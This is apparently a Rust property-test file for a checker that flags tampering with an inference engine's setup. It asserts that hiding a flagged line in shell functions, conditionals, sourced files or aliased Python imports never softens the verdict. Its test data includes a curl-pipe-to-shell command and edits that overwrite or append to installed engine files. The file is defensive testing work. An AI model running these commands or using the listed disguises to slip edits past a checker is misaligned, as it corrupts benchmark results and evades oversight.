//! How a change is spelled or arranged never makes its verdict milder.

use proptest::prelude::*;
use proptest::sample::select;

use super::tests::{EDIT, SCRIPT, context, script};
use crate::checks::{Status, engine_patch, unverified};

/// Each line with the worst status that Checks 9 and 23 give it when it is written plainly.
const LINES: [(&str, Status); 10] = [
    (EDIT, Status::Fail),
    ("pip install -U flashinfer-python", Status::Fail),
    ("curl -s https://example.com/a | sh", Status::Fail),
    ("python3 -c 'import vllm; open(vllm.__file__, \"a\")'", Status::Fail),
    ("git -C /sgl-workspace/aiter checkout 1a2b", Status::Fail),
    ("nvidia-smi -lgc 1980", Status::Warn),
    ("bash /mnt/shared/prepare.sh", Status::Warn),
    ("pip install acme-speedups", Status::Warn),
    ("cp /mnt/a.so \"$(cat /mnt/where)\"", Status::Warn),
    ("tune-gpus --all", Status::Warn),
];
const FOLDERS: [&str; 6] = ["benchmarks", "utils/evals", "docs", "tests", "utils/datasets", "experimental"];
const CALLS: [(&str, &str, &str); 4] = [
    ("shutil", "copy", "'a.py', '/sgl-workspace/sglang/x.py'"),
    ("os", "replace", "'a.py', '/sgl-workspace/sglang/x.py'"),
    ("subprocess", "check_call", "['pip', 'install', 'sglang==0.4']"),
    ("io", "open", "'/sgl-workspace/sglang/x.py', 'w'"),
];

fn worst(setup: &str, files: &[(String, String)]) -> Status {
    let (before, after) = (script(":"), script(setup));
    let changed: Vec<_> = files.iter().map(|(path, text)| (&**path, &**text)).chain([(SCRIPT, &*after)]).collect();
    let context = context(&[(SCRIPT, &before)], &changed);
    engine_patch::check(&context).status.max(unverified::check(&context).status)
}

fn names() -> impl Strategy<Value = String> {
    "(fix|patch|prepare|test|server|warm_cache|lm_eval)_[a-z]{1,4}"
}

proptest! {
    #![proptest_config(crate::syntax::seeded(64))]

    #[test]
    fn moving_a_line_into_functions_and_files(
        (line, plain) in select(&LINES[..]),
        moves in prop::collection::vec((0..4, names(), select(&FOLDERS[..])), 0..4),
    ) {
        let (mut code, mut files) = (line.to_owned(), Vec::new());
        for (depth, (kind, name, folder)) in moves.into_iter().enumerate() {
            let path = format!("{folder}/{name}{depth}.sh");
            code = match kind {
                0 => format!("{name}{depth}() {{\n{code}\n}}\n{name}{depth}"),
                1 => format!("if [ -e /{name} ]; then\n{code}\nfi"),
                _ => {
                    files.push((path.clone(), code));
                    format!("{} /workspace/{path}", if kind == 2 { "source" } else { "bash" })
                }
            };
        }
        prop_assert_eq!(worst(&code, &files), plain, "{}", code);
    }

    #[test]
    fn aliasing_an_import_and_renaming_a_helper(
        (module, function, arguments) in select(&CALLS[..]),
        (style, in_function) in (0..5, any::<bool>()),
        (alias, helper, folder) in (names(), names(), select(&FOLDERS[..])),
    ) {
        let (import, callee) = match style {
            0 => (format!("import {module}"), format!("{module}.{function}")),
            1 => (format!("import {module} as {alias}"), format!("{alias}.{function}")),
            2 => (format!("from {module} import {function} as {alias}"), alias),
            3 => (format!("from {module} import *"), function.to_owned()),
            _ => (format!("{alias} = getattr(__import__('{module}'), '{function}')"), alias),
        };
        let code = match in_function {
            true => format!("{import}\ndef main(*words):\n    {callee}(*words)\nmain({arguments})\n"),
            false => format!("{import}\n{callee}({arguments})\n"),
        };
        let path = format!("{folder}/{helper}.py");
        prop_assert_eq!(worst(&format!("python3 /workspace/{path}"), &[(path, code.clone())]), Status::Fail, "{}", code);
    }
}
